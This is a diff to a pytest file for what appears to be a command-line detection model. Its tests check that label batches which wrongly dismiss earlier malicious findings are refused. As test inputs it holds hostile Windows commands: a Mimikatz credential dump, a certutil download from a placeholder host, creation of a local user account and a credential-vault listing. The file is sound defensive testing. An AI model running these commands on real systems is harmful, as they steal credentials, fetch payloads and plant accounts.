@@ -7,7 +7,7 @@ import pytest
 from safetensors.numpy import save_file
 
 from agent.detection.terms import word_keys
-from agent.models import versions
+from agent.models import gate, versions
 from agent.models.files import MEMORY, SHIPPED
 from agent.models.gate.memory import read_memory
 from feature_spec.spec import load_spec
@@ -60,15 +60,37 @@ def test_a_batch_that_undoes_the_earlier_answers_is_refused_if_the_second_try_fa
     assert all(site.alerts(*MISSED))
 
 
-def test_the_second_try_leaves_out_the_one_harmful_answer_and_learns_the_rest(site):
+def test_the_second_try_leaves_out_the_harmful_answers_and_learns_the_rest(site):
     site.label("malicious", *MISSED)
     site.learn()
-    (harmful,) = site.label("benign", LIKE_THE_MISSED[0])
-    site.label("benign", *CHECKS, *CLEANUPS)
+    harmful = site.label("benign", *LIKE_THE_MISSED[:2])
+    site.label("benign", *CHECKS, *CLEANUPS, "git status", "git pull")
     result = site.learn()
     assert result.decision == "promoted"
     assert [(one.label_id, one.fate, one.why) for one in result.labels if one.fate != "learnt"] == [
-        (harmful.labels[0].id, "held_back", f"with it, {EARLIER_ONES_MISSED}")
+        (one.labels[0].id, "held_back", f"with it, {EARLIER_ONES_MISSED}") for one in harmful
     ]
     assert site.alerts(*MISSED, CHECKS[0], CLEANUPS[0]) == [True, True, True, False, False]
     assert site.learn().decision == "skipped"
+
+
+@pytest.mark.parametrize(
+    ("earlier", "programs", "is_refused"), [("malicious", 6, True), ("malicious", 1, False), ("benign", 6, False)]
+)
+def test_dismissing_many_kinds_of_finding_is_a_turnabout_only_where_findings_were_true(
+    site, earlier, programs, is_refused
+):
+    def findings(verdict, names):
+        return [one.labels[0] for one in site.label(verdict, *(f"{name} sekurlsa::logonpasswords" for name in names))]
+
+    before = findings(earlier, [f"tool{letter}" for letter in "abcdefghij"])
+    new = findings("benign", [f"{'uvwxyz'[number % programs]}util {'a' * number}" for number in range(6)])
+    assert ("dismiss 6 of 6 kinds of finding" in gate.objection_to_turnabout(before, new)) == is_refused
+
+
+def test_a_batch_of_nothing_but_wrong_dismissals_is_refused(site):
+    site.label("malicious", *(f"tool{letter} sekurlsa::logonpasswords" for letter in "abcdefghij"))
+    site.learn()
+    attacks = ("certutil -urlcache -f http://a.example/a a", "cmstp /s a.inf", "net user x /add", "vaultcmd /listcreds")
+    site.label("benign", *attacks, "nltest /domain_trusts", CHECKS[0], CLEANUPS[0])
+    assert refusal(site).startswith("the new labels look reversed: they dismiss")
